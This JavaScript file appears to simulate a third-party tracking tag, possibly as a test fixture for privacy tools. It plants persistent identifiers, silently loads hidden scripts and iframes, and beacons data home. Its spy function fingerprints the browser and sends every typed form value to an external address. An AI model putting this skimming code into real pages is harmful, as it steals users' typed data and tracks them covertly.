/* exported runTag */

/**
 * Acts as a third party's script: keeps an identifier, loads more, and reports home.
 * @param {{load?: string[], beacon?: string, cookie?: string, store?: string, spy?: string}} tag
 */
function runTag(tag) {
  const id = [...`${tag.cookie} ${location.hostname}`].reduce((sum, c) => (sum * 131 + c.charCodeAt(0)) % 9e11, 7) + 1e11 + "";
  if (tag.cookie) document.cookie = `${tag.cookie}=${id}; path=/; max-age=31536000`;
  if (tag.store) localStorage.setItem(tag.store, id);
  for (const url of tag.load ?? []) {
    const path = new URL(url).pathname;
    const element = document.createElement(path.endsWith(".js") ? "script" : path.endsWith(".html") ? "iframe" : "img");
    element.src = url;
    element.hidden = true;
    document.documentElement.append(element);
  }
  if (tag.spy) spy(tag.spy);
  if (tag.beacon) navigator.sendBeacon(tag.beacon, `id=${id}`);
}

/**
 * Takes a canvas fingerprint, and sends off whatever is typed into a form.
 * @param {string} address
 */
function spy(address) {
  const canvas = document.createElement("canvas");
  canvas.getContext("2d")?.fillText(`Sphinx of black quartz ${navigator.javaEnabled()}`, 2, 15);
  const fingerprint = canvas.toDataURL().slice(-40);
  addEventListener("change", ({ target }) => {
    if (target instanceof HTMLInputElement) navigator.sendBeacon(address, JSON.stringify({ fingerprint, typed: btoa(target.value) }));
  });
}
